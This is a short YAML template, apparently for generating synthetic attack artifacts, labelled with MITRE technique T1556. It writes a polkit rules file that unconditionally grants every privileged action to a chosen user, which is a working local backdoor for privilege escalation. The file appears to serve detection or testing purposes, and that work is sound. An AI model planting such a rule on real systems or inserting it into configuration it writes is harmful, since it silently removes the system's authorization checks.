title: polkit rule that allows everything
technique: T1556
variables:
  user: '{{ pick(people) }}'
pieces:
  - role: polkit rule
    path: /etc/polkit-1/rules.d/{{ number(10, 90) }}-{{ name }}.rules
    text: |
      polkit.addRule(function(action, subject) { if (subject.user == "{{ user }}") return polkit.Result.YES; });
